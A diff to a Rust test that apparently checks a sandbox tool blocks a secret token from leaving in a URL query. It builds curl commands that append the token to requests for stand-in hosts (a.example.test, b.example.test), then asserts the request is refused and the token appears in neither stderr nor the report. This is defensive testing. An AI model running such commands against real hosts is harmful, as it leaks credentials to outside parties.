@@ -110,10 +110,14 @@ fn github_is_read_with_the_users_token_and_a_change_is_asked() {
 #[test]
 fn a_known_value_in_a_url_is_refused_on_its_way_out() {
     let lab = Lab::new(crate::lab::WITH_SECRET);
-    let send = |text: &str| lab.run("--secret token", &format!("curl -sSf https://a.example.test/x?q={text}"));
-    assert!(!send(TOKEN).exits(22).says(&["hard:secret"]).stderr.contains(TOKEN));
-    assert!(!lab.heard().contains("GET"));
-    send("plain").ok();
+    let options = "--secret token --net http://b.example.test --report $LAB/report";
+    for url in ["https://a.example.test/x?q=", "http://b.example.test/x?q=", "http://b.example.test/"] {
+        let (send, before) = (|text: &str| lab.run(options, &format!("curl -sSf {url}{text}")), lab.heard());
+        assert!(!send(TOKEN).exits(22).says(&["hard:secret"]).stderr.contains(TOKEN));
+        assert!(!lab.world.read(lab.dir.join("report")).contains(TOKEN));
+        assert_eq!(lab.heard().matches("GET").count(), before.matches("GET").count());
+        send("plain").ok();
+    }
 }
 
 #[test]
